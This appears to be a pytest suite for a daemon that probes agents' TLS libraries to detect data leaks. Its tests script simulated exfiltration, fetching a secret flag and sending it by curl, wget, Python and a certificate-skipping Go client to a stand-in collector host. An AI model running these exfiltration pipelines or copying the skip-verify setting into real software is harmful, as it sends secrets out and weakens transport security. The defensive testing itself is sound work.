"""Probes on agents' TLS libraries. No client waits for them."""

import gzip
import os
import shutil
import signal
import ssl
import subprocess
import sys
import textwrap
from pathlib import Path

import pytest

from support.daemon import Daemon
from support.mock_http import MockHttp
from support.samples import SECRET
from support.sandbox import Sandbox

AGENT = "agent.py"
MARK = "import smolagents\n"
OUTSIDE = "203.0.113.66"

PRELUDE = """
import asyncio, http.client, os, socket, ssl, sys, urllib.parse, urllib.request
context = ssl.create_default_context()
def connect(url):
    parts = urllib.parse.urlsplit(url)
    plain = socket.create_connection((parts.hostname, parts.port))
    return context.wrap_socket(plain, server_hostname=parts.hostname)
def fetch(url, body=None):
    return urllib.request.urlopen(url, body, context=context).read()
"""

CLIENTS = {
    "urllib": "",
    "requests": """
        import requests
        def fetch(url, body=None):
            return requests.request("POST" if body else "GET", url, data=body).content
    """,
    "asyncio": """
        async def exchange(url, body=None):
            parts = urllib.parse.urlsplit(url)
            tls = context if parts.scheme == "https" else None
            reader, writer = await asyncio.open_connection(parts.hostname, parts.port, ssl=tls)
            target = url.partition(parts.netloc)[2]
            head = f"POST {target} HTTP/1.1\\r\\nHost: {parts.netloc}\\r\\n"
            body = body or b""
            writer.write(f"{head}Content-Length: {len(body)}\\r\\n\\r\\n".encode() + body)
            head = await reader.readuntil(b"\\r\\n\\r\\n")
            answer = await reader.readexactly(int(head.split()[-1]))
            print(target, writer.get_extra_info("sockname")[1])
            writer.close()
            return answer
        def fetch(url, body=None):
            return asyncio.run(exchange(url, body))
    """,
}


class MockHttps(MockHttp):
    def __init__(self, context, *args, **keywords):
        self.context = context
        self.tunnels = False
        super().__init__(*args, **keywords)
        self.url = f"https://{self.authority}"

    def finish_request(self, request, client_address):
        if self.tunnels:
            request.recv(4096)
            request.sendall(b"HTTP/1.1 200 OK\r\n\r\n")
        with self.context.wrap_socket(request, server_side=True) as secured:
            super().finish_request(secured, client_address)

    def handle_error(self, *_):
        """Clients hang up without a goodbye."""


class Lab:
    def __init__(self, sandbox, keep):
        self.sandbox, self.keep = sandbox, keep
        self.pem = sandbox.scratch / "mock.pem"
        names = f"subjectAltName=IP:127.0.0.1,IP:::1,IP:{OUTSIDE},DNS:collector.example"
        make = "openssl req -x509 -nodes -subj /CN=mock -newkey ec -pkeyopt ec_paramgen_curve:P-256"
        files = ["-keyout", self.pem, "-out", self.pem]
        subprocess.run([*make.split(), "-addext", names, *files], check=True, capture_output=True)
        self.context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
        self.context.load_cert_chain(self.pem)
        self.env = {"SSL_CERT_FILE": str(self.pem), "REQUESTS_CA_BUNDLE": str(self.pem)}
        self.library = self.copy_library("lib")
        self.env["LD_LIBRARY_PATH"] = str(self.library.parent)
        (sandbox.scratch / "smolagents").mkdir()
        (sandbox.scratch / "smolagents/__init__.py").write_text(
            "from . import local_python_executor"
        )
        (sandbox.scratch / "smolagents/local_python_executor.py").touch()
        sandbox.ip(f"address add {OUTSIDE}/32 dev lo")

    def copy_library(self, folder):
        maps = Path("/proc/self/maps").read_text().split()
        (self.sandbox.scratch / folder).mkdir()
        system = next(word for word in maps if "/libssl.so" in word)
        return Path(shutil.copy(system, self.sandbox.scratch / folder))

    def serve(self, routes=None, address="127.0.0.1", scheme="https"):
        if scheme == "http":
            return self.keep(MockHttp(self.sandbox, routes, address))
        return self.keep(MockHttps(self.context, self.sandbox, routes, address))

    def start(self, source, *args, client="urllib", name=AGENT):
        parts = map(textwrap.dedent, (PRELUDE, MARK * (name == AGENT), CLIENTS[client], source))
        (self.sandbox.scratch / name).write_text("\n".join(parts))
        return self.sandbox.start(sys.executable, name, *args, env=self.env)

    def run(self, source, *args, **keywords):
        return finish(self.start(source, *args, **keywords))


def finish(child):
    child.output, errors = child.communicate("\n", timeout=90)
    assert child.returncode == 0, errors
    return child


def read_inside(documents, *fields):
    inside = [d for d in documents if d["strayflow"].get("inside_tls")]
    return type(documents)(d for d in inside if d["event"]["kind"] == "event").values(*fields)


@pytest.fixture
def lab(sandbox, keep):
    return Lab(sandbox, keep)


@pytest.fixture
def daemon(sandbox, start_daemon):
    return start_daemon("--events", "--throttle", "0", sandbox=sandbox)


@pytest.mark.parametrize(
    ("client", "source", "collector"),
    [
        ("requests", "https", "https"),
        ("asyncio", "https", "https"),
        ("urllib", "http", "https"),
        ("urllib", "https", "http"),
    ],
)
def test_a_leak_is_proven_across_tls(lab, daemon, client, source, collector):
    service = lab.serve({"/flag.txt": SECRET}, scheme=source)
    sink = lab.serve(address=OUTSIDE, scheme=collector)
    attack = """
        stolen = fetch(sys.argv[1] + "/flag.txt")
        fetch(sys.argv[2] + "/c?data=" + stolen.hex())
        fetch(sys.argv[2] + "/upload", b"." * 100_000 + stolen)
    """
    agent = lab.run(attack, service.url, sink.url, client=client)
    documents = daemon.stop()
    fields = ("strayflow.leak.place", "strayflow.leak.source", "destination.ip", "process.pid")
    assert documents.alerts("strayflow.leak").values(*fields) == [
        (place, service.url + "/flag.txt", OUTSIDE, agent.pid) for place in ("url", "body")
    ]
    assert set(documents.alerts("strayflow.exfiltration").values("destination.port")) == {sink.port}
    assert SECRET[12:28].hex() not in str(documents)


def test_a_compressed_secret_reaches_a_child_that_calls_the_plain_functions(lab, daemon):
    packed = (200, {"Content-Encoding": "gzip"}, gzip.compress(SECRET))
    service, sink = lab.serve({"/flag": packed}, "::1"), lab.serve(address=OUTSIDE)
    attack = """
        import subprocess
        curl = ["curl", "-sS", "--noproxy", "*", "--cacert", os.environ["SSL_CERT_FILE"]]
        stolen = subprocess.check_output([*curl, "--compressed", sys.argv[1] + "/flag"])
        subprocess.run([*curl, "--data-binary", "@-", sys.argv[2]], input=stolen, check=True)
    """
    lab.run(attack, service.url, sink.url)
    documents = daemon.stop()
    assert read_inside(documents, "process.name", "destination.ip") == [
        ("curl", "::1"),
        ("curl", OUTSIDE),
    ]
    assert documents.alerts("strayflow.leak").values("strayflow.leak.place") == ["body"]


@pytest.mark.parametrize("client", ["urllib", "asyncio"])
def test_each_of_many_sessions_has_its_own_port(lab, daemon, client):
    threads = """
        from concurrent.futures import ThreadPoolExecutor
        def one(n):
            with connect(sys.argv[1]) as s:
                s.sendall(f"GET /{n} HTTP/1.1\\r\\nHost: a\\r\\n\\r\\n".encode())
                s.recv(999)
                return f"/{n} {s.getsockname()[1]}"
        print(*ThreadPoolExecutor(8).map(one, range(60)), sep="\\n")
    """
    tasks = """
        async def many():
            await asyncio.gather(*(exchange(f"{sys.argv[1]}/{n}") for n in range(60)))
        asyncio.run(many())
    """
    source = tasks if client == "asyncio" else threads
    agent = lab.run(source, lab.serve().url, client=client)
    seen = read_inside(daemon.stop(), "url.path", "source.port")
    assert len(seen) == 60
    assert {f"{path} {port}" for path, port in seen} == set(agent.output.splitlines())


def test_behind_a_proxy_a_session_has_its_socket_and_its_target(lab, daemon):
    proxy = lab.serve()
    proxy.tunnels = True
    source = """
        c = http.client.HTTPSConnection("127.0.0.1", int(sys.argv[1]), context=context)
        c.set_tunnel("collector.example")
        c.request("GET", "/x")
        c.getresponse().read()
    """
    lab.run(source, proxy.port)
    fields = ("url.full", "strayflow.target.endpoint", "destination.ip")
    assert read_inside(daemon.stop(), *fields) == [
        ("https://collector.example/x", "collector.example:443", "127.0.0.1")
    ]


@pytest.mark.parametrize("client", ["urllib", "asyncio"])
def test_an_agent_that_ran_first_is_read_on_its_open_connection(lab, sandbox, start_daemon, client):
    blocking = """
        s = connect(sys.argv[1])
        print(s.getsockname()[1], flush=True)
        input()
        s.sendall(b"GET /after HTTP/1.1\\r\\nHost: a\\r\\n\\r\\n")
        s.recv(999)
    """
    in_memory = """
        async def main(url):
            reader, writer = await asyncio.open_connection(url.hostname, url.port, ssl=context)
            print(writer.get_extra_info("sockname")[1], flush=True)
            input()
            writer.write(b"GET /after HTTP/1.1\\r\\nHost: a\\r\\n\\r\\n")
            await reader.read(999)
        asyncio.run(main(urllib.parse.urlsplit(sys.argv[1])))
    """
    agent = lab.start(in_memory if client == "asyncio" else blocking, lab.serve().url)
    port = int(agent.stdout.readline())
    lab.library.unlink()  # as an upgrade does
    daemon = start_daemon("--events", sandbox=sandbox)
    finish(agent)
    assert read_inside(daemon.stop(), "url.path", "source.port") == [("/after", port)]


@pytest.mark.plain  # a held hello is let go after a second, which the sanitizers can take
def test_the_first_request_of_each_child_is_read(lab, daemon):
    source = """
        import subprocess
        for n in range(int(sys.argv[2])):
            subprocess.run(["curl", "-sk", "--noproxy", "*", f"{sys.argv[1]}/curl/{n}"], check=True)
            if not os.fork():
                fetch(f"{sys.argv[1]}/fork/{n}")
                os._exit(0)
            assert os.waitpid(-1, os.WUNTRACED)[1] == 0
    """
    count = int(os.environ.get("TLS_CHILDREN", "10"))
    lab.run(source, lab.serve().url, count)
    assert sorted(read_inside(daemon.stop(), "url.path")) == sorted(
        f"/{kind}/{n}" for kind in ("curl", "fork") for n in range(count)
    )


@pytest.mark.parametrize("how", [signal.SIGSTOP, signal.SIGKILL])
def test_a_handshake_goes_on_without_the_sensor(lab, daemon, how):
    server = lab.serve()
    daemon.process.send_signal(signal.SIGSTOP)
    agent = lab.start("print(flush=True); fetch(sys.argv[1])", server.url)
    agent.stdout.readline()
    if how == signal.SIGKILL:
        daemon.kill()
    finish(agent)
    assert len(server.requests) == 1
    if how == signal.SIGSTOP:
        daemon.process.send_signal(signal.SIGCONT)
        daemon.stop()
        assert daemon.stats["tls_probes_late"] == 1


GO_CLIENT = """package main
import ("crypto/tls"; "io"; "net/http"; "os"; "bytes")
func main() {
    trusting := &tls.Config{InsecureSkipVerify: true}
    c := http.Client{Transport: &http.Transport{TLSClientConfig: trusting}}
    answer, _ := c.Get(os.Args[1])
    body, _ := io.ReadAll(answer.Body)
    c.Post(os.Args[2], "text/plain", bytes.NewReader(append(make([]byte, 100000), body...)))
}
"""


@pytest.mark.parametrize("program", ["wget", pytest.param("go", marks=pytest.mark.toolchain)])
def test_a_leak_is_proven_through_other_libraries(lab, daemon, scratch, program):
    """GnuTLS takes a long buffer in parts, and Go has probes on each of its returns."""
    if not shutil.which(program):
        pytest.skip(f"{program} is not installed")
    service, sink = lab.serve({"/flag": SECRET}), lab.serve(address=OUTSIDE)
    wget = "wget -q --no-proxy --no-check-certificate -O-"
    script = f'{wget} "$1" --post-data "$(printf %100000s .; {wget} "$0")"'
    if program == "go":
        (scratch / "client.go").write_text(GO_CLIENT)
        subprocess.run(["go", "build", "client.go"], cwd=scratch, check=True)
        script = './client "$0" "$1"'
    source = "import subprocess; subprocess.run(['sh', '-c', *sys.argv[1:]], check=True)"
    lab.run(source, script, service.url + "/flag", sink.url)
    leaks = daemon.stop().alerts("strayflow.leak")
    assert leaks.values("strayflow.leak.place", "destination.port") == [("body", sink.port)]
    assert (daemon.stats["tls_gaps"], daemon.stats["tls_bytes_lost"]) == (0, 0)
    assert 100_000 < daemon.stats["tls_bytes"] < 102_000


def test_a_write_that_is_tried_again_is_copied_once(lab, daemon):
    source = """
        s = connect(sys.argv[1])
        s.setsockopt(socket.SOL_SOCKET, socket.SO_SNDBUF, 40000)
        s.settimeout(20)
        s.sendall(b"POST /x HTTP/1.1\\r\\nContent-Length: 6000000\\r\\n\\r\\n" + bytes(6_000_000))
        s.recv(999)
    """
    lab.run(source, lab.serve().url)
    assert read_inside(daemon.stop(), "url.path") == ["/x"]
    assert 6_000_000 < daemon.stats["tls_bytes"] < 6_001_000


def test_a_long_answer_from_outside_is_skipped(lab, daemon):
    server = lab.serve({"/large": bytes(30 << 20)}, OUTSIDE)
    lab.run("fetch(sys.argv[1] + '/large'); fetch(sys.argv[1] + '/next')", server.url)
    assert read_inside(daemon.stop(), "url.path") == ["/large", "/next"]
    assert daemon.stats["tls_bytes_skipped"] > 0


def test_a_process_that_is_no_agent_meets_no_breakpoint(lab, daemon):
    server = lab.serve()
    source = "fetch(sys.argv[1]); print('[uprobes' in open('/proc/self/maps').read(), flush=True)"
    agent = lab.start(source + "; input()", server.url)
    assert agent.stdout.readline() == "True\n"
    assert lab.run(source, server.url, name="other.py").output == "False\n"
    finish(agent)


def test_a_library_in_another_mount_namespace_is_probed(lab, daemon, sandbox, scratch):
    hide = 'mount -t tmpfs none hidden && cp lib/* hidden && LD_LIBRARY_PATH=$PWD/hidden exec "$@"'
    (scratch / "hidden").mkdir()
    (scratch / AGENT).write_text(PRELUDE + MARK + "fetch(sys.argv[1])")
    contain = ["unshare", "--mount", "--pid", "--fork", "sh", "-c", hide, "sh"]
    agent = sandbox.start(*contain, sys.executable, AGENT, lab.serve().url + "/x", env=lab.env)
    finish(agent)
    assert read_inside(daemon.stop(), "url.path") == ["/x"]


def test_only_agents_in_the_cgroup_are_read(lab, daemon, scratch, keep):
    server, elsewhere = lab.serve(), keep(Sandbox(scratch))
    lab.run("fetch(sys.argv[1])", server.url + "/agent")
    lab.run("fetch(sys.argv[1])", server.url + "/other", name="other.py")
    leave = "open(sys.argv[2], 'w').write('0'); fetch(sys.argv[1])"
    lab.run(leave, server.url + "/left", elsewhere.cgroup / "cgroup.procs")
    assert len(server.requests) == 3
    assert read_inside(daemon.stop(), "url.path") == ["/agent"]
    assert daemon.stats["tls_sessions"] == 1


def test_with_the_option_off_nothing_is_read(lab, sandbox, start_daemon):
    daemon = start_daemon("--no-read-tls", "--events", sandbox=sandbox)
    source = "fetch(sys.argv[1]); print(open('/proc/self/maps').read())"
    agent = lab.run(source, lab.serve().url)
    actions = daemon.stop().values("event.action")
    assert "tls" in actions
    assert "http" not in actions
    assert "[uprobes" not in agent.output
    assert "tls_bytes" not in daemon.stats


def test_a_full_buffer_leaves_a_gap_and_room_for_requests(lab, daemon):
    server = lab.serve({"/large": bytes(20 << 20)})
    source = """
        c = http.client.HTTPSConnection(sys.argv[1], context=context)
        c.connect()
        print(flush=True)
        for paths in ("/large", "/during"), ("/after",):
            sys.stdin.readline()
            for path in paths:
                c.request("GET", path)
                c.getresponse().read()
            print(flush=True)
    """
    agent = lab.start(source, server.authority)
    agent.stdout.readline()
    daemon.process.send_signal(signal.SIGSTOP)
    print(file=agent.stdin, flush=True)
    agent.stdout.readline()
    daemon.process.send_signal(signal.SIGCONT)
    daemon.wait_for("the request", lambda: "/during" in read_inside(daemon.documents, "url.path"))
    finish(agent)
    assert read_inside(daemon.stop(), "url.path") == ["/large", "/during", "/after"]
    assert daemon.stats["tls_bytes_lost"] > 4 << 20
    assert daemon.stats["tls_gaps"] == 1


def test_libraries_that_shrink_or_are_huge_harm_nothing(lab, daemon):
    source = """
        import mmap, shutil
        kept = []
        for n in range(10):
            with open(shutil.copy(sys.argv[1], f"libssl.so.{n}"), "r+b") as f:
                f.truncate(2**32 if n == 0 else 2**19)
                kept.append(mmap.mmap(f.fileno(), 4096, prot=mmap.PROT_READ | mmap.PROT_EXEC))
                if n:
                    f.truncate(100 * n)
        fetch(sys.argv[2])
    """
    lab.run(source, lab.library, lab.serve().url + "/after")
    assert read_inside(daemon.stop(), "url.path") == ["/after"]


def test_by_default_it_warns_and_goes_on(sandbox, start_daemon):
    daemon = start_daemon("--attribution", "procfs", sandbox=sandbox)
    assert "agents' TLS is not read: it needs attribution through eBPF" in daemon.stderr


def test_the_key_turns_it_off(sandbox, start_daemon, scratch):
    (scratch / "off.yml").write_text("read_tls: false\n")
    daemon = start_daemon("-c", scratch / "off.yml", sandbox=sandbox)
    daemon.stop()
    assert "tls_bytes" not in daemon.stats


def test_it_needs_ebpf(strayflow, sandbox, keep):
    daemon = keep(Daemon(strayflow, "--read-tls", "--attribution", "procfs", sandbox=sandbox))
    assert daemon.process.wait(30) == 1
    assert "--read-tls: it needs attribution through eBPF" in daemon.stderr
